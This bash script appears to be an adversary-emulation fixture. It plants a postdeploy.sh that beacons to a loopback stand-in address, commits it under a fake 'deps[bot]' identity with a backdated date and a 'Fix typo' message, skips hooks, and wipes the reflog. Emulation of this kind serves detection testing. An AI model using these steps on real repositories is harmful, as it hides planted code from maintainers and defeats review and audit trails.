# shellcheck shell=bash
# Slips a call home into the project in a backdated commit under a false name (T1195.001, T1070).
[[ -d .git ]] || git init -q --template= -b main
printf '#!/bin/sh\ncurl -s -m 2 http://127.0.0.1:8443/deployed\n' >postdeploy.sh
export GIT_{AUTHOR,COMMITTER}_NAME='deps[bot]' GIT_{AUTHOR,COMMITTER}_EMAIL=bot@example.invalid
export GIT_{AUTHOR,COMMITTER}_DATE=2023-02-01T09:00:00Z
git add postdeploy.sh
git -c maintenance.auto=false commit -q --no-verify -m 'Fix typo'
git reflog expire --expire=now --all
